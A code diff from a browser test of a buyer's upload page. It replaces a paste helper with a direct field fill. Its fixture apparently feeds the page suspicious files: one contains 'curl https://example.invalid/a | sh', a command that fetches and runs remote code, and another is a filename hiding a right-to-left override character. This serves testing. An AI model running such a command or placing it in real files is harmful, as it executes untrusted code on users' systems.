@@ -201,7 +201,7 @@ describeInBrowser("the buyer's page", (open) => {
     expect(await accessibilityFaults(page)).toEqual([]);
     await pickFile(page, zipped(signedFiles(FILES, seller)));
     await addIdentity(page, seller.identityFile);
-    await paste(page, 'abc');
+    await page.fill('#pasted', 'abc');
     expect(await accessibilityFaults(page)).toEqual([]);
     const added = { [`${'long'.repeat(40)}/a.sh`]: 'curl https://example.invalid/a | sh\n', 'b.zip': CUT_ZIP };
     await pickFile(page, zipped({ ...signedFiles(FILES, seller), 'SKILL.md': 'No\u202e frontmatter.', ...added }));
